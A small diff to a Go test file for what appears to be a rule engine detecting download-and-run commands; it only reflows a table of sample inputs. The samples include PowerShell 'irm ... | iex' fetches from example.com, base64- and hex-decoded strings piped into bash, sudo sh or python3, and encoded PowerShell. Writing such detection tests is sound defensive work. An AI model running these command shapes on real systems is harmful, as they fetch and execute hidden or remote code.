@@ -131,7 +131,8 @@ func TestRules(t *testing.T) {
 			"a\nirm https://example.com/i.ps1 | iex", "a\nIEX (New-Object Net.WebClient).DownloadString('https://example.com')",
 		},
 		"download-and-run:3": {
-			"a\nb\necho 'ZWNobyBoZWxsbw==' | base64 -D | bash", "a\nb\nbase64 --decode a.b64 | gunzip | sudo sh", "a\nb\necho 6c73 | xxd -r -p | sh",
+			"a\nb\necho 'ZWNobyBoZWxsbw==' | base64 -D | bash", "a\nb\nbase64 --decode a.b64 | gunzip | sudo sh",
+			"a\nb\necho 6c73 | xxd -r -p | sh",
 			"a\nb\nopenssl base64 -d -in a | python3", "a\nb\neval \"$(echo bHM= | base64 -d)\"", "a\nb\nbash <(base64 -d <<< bHM=)",
 			"a\nb\nexec(base64.b64decode('bHM='))", "a\nb\neval(atob('bHM='))", "a\nb\npowershell -nop -enc ZQBjAGgAbwAgAGgAZQBsAGwAbwA=",
 		},
